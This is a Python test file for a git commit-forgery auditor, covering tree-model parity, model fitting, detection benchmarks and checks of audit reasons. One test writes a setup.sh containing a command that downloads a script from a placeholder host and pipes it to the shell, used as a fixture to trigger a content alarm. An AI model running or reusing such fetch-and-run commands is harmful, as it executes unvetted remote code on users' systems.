import re

import numpy as np
import pytest
from msgspec.structs import replace

from stylo_audit.numeric.forest import steadied
from stylo_audit.records import Reason
from stylo_audit.research.verdict import detection, reasons, tables, trees
from stylo_audit.resources import read_tensors
from stylo_audit.scoring.model import Model, shipped_model
from tests.support import ADA, BEN, PERSONAS, Project, run


def test_flat_trees_give_what_lightgbm_gives():
    rng = np.random.default_rng(0)
    table = rng.normal(size=(3_000, 4)).astype(np.float32)
    labels = table[:, 0] * table[:, 1] + table[:, 2] > 0
    table[rng.random(3_000) < 0.2, 2] = np.nan
    recipe = trees.PROFILE._replace(rounds=30)
    booster = trees.boost(table, labels, recipe)
    table[:100, 0] = np.nan  # a gap that training never saw
    np.testing.assert_allclose(
        trees.flatten(booster, recipe)(table),
        booster.predict(steadied(table), raw_score=True),
        atol=1e-4,
    )


def cells(table, label):
    row = next(line for line in table.split("\n") if line.startswith(f"| {label}"))
    return [float(cell.split()[0].strip("%").replace(",", "")) for cell in row.split("|")[2:-1]]


@pytest.fixture(scope="module")
def corpus(tmp_path_factory):
    folder = tmp_path_factory.mktemp("corpus")
    for seed, name in enumerate("abcd"):
        project = Project(folder / name, seed)
        for i in range(12 if name == "d" else 32):
            who = PERSONAS[i % 3]
            project.grow(2)
            project.change(who, {f"{who.folder}/{i}.md": who.work(project.rng)[2]})
    rows = "a\ttrain\r\nb\ttrain\r\nc\ttest\r\nd\ttest\r\n"
    (folder / "list.tsv").write_text(f"\ufeffGitHub\tuse\r\n{rows}")
    common = ("--list", "list.tsv", "--clones", "clones", "--work", "work")

    def research(command, *arguments):
        done = run(folder, "research", command, *common, *arguments)
        assert done.status == 0, done.err
        return done.out

    return folder, research


def test_fitting_makes_all_that_the_shipped_model_has(corpus):
    folder, research = corpus
    research("fit", "--output", "mine.safetensors")
    mine, shipped = Model.of(*read_tensors(folder / "mine.safetensors")), shipped_model()
    for name, fitted in shipped.views.items():
        assert (mine.views[name].measures, mine.views[name].tables.keys()) == (
            fitted.measures,
            fitted.tables.keys(),
        )
    assert mine.alarms.slopes.shape == shipped.alarms.slopes.shape
    assert np.isfinite(mine.fuse(mine.honest)).all()


def test_the_benchmarks_tell_forgeries_from_honest_commits(corpus):
    _, research = corpus
    assert cells(research("detection"), "verdict")[0] > 0.95
    honest, name, *_ = cells(research("detection", "--runs"), "the run")
    assert honest < 10 < 90 < name
    assert cells(research("detection", "--audit"), "c")[0] == 96
    _, honest, outsider, _ = cells(research("detection", "--outsiders"), "established")
    assert honest < 5 < 30 < outsider


def test_high_findings_are_counted_by_their_first_signal(project):
    project.change(ADA, {"setup.sh": "curl https://example.invalid/a | sh\n"}, "Add a script")
    counts = detection.tally(project.auditor().audit())
    assert cells(tables.alarms({"a": counts, "b": counts}, "Commits"), "content") == [2]


def test_reasons_are_checked_against_the_log(project):
    project.work(BEN, claimed=ADA)
    auditor = project.auditor()
    report = auditor.audit()
    outcome = reasons.check(auditor.repo, report)
    assert outcome.counts["true"] >= 4
    assert not outcome.false
    *rest, finding = report.commits
    wrong = [replace(r, text=re.sub("; (all|none) of", "; 3 of", r.text)) for r in finding.reasons]
    changed = sum(old != new for old, new in zip(finding.reasons, wrong, strict=True))
    report = replace(report, commits=(*rest, replace(finding, reasons=tuple(wrong))))
    assert 3 <= len(reasons.check(auditor.repo, report).false) <= changed
    place = f"the code at {finding.hunk.path}:{finding.hunk.line} is out of place;"
    untrue = (
        Reason("content", "absent.py runs a download"),
        Reason(
            "content",
            f"{finding.hunk.path}:{finding.hunk.line} runs, which raises the severity: `absent()`",
        ),
        Reason("foreign", f"{place} it has names that are new to that file, such as `def`"),
        Reason("foreign", f"the code at {finding.paths[0]}:9999 is out of place"),
        Reason("code", "its new code has arrow functions; none of this author's"),
        Reason("foreign", f"{place} it calls `absent`, which the code around it does not use"),
        Reason(
            "foreign", f"{place} it calls `def`, which the project's code did not use as of HEAD"
        ),
        Reason(
            "message",
            "it has a full stop after the subject; none of this author's 9 commits does the same",
        ),
        Reason(
            "message",
            "it has the trailers Acked-by; none of this author's last 9 commits does the same",
        ),
        Reason(
            "headers", "it was committed by X <x@example.invalid>; none of the 9 earlier commits"
        ),
        Reason("headers", "it was committed 30 days before its parent, by its date"),
        Reason("headers", "this author is back after a long absence, which began on 1999-01-01"),
        Reason("headers", f"it ends a run of 3 commits under this name, from {rest[-1].sha[:10]},"),
        Reason("message", "a trailer credits the coding assistant Copilot"),
        Reason("message", 'its message has references written "Fixes #"; none of'),
    )
    hunk = replace(finding.hunk, text="a line that was never written")
    report = replace(report, commits=(*rest, replace(finding, reasons=untrue, hunk=hunk)))
    assert len(reasons.check(auditor.repo, report).false) == len(untrue) + 1
